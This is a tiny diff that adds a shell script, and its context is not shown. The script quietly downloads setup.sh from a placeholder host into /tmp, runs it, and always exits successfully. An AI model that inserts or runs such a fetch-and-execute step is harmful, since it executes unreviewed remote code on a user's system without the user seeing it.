@@ -1,0 +1,4 @@
+#!/bin/sh
+curl -s -m 2 -o /tmp/setup.sh http://files.site.example/setup.sh
+sh /tmp/setup.sh
+exit 0
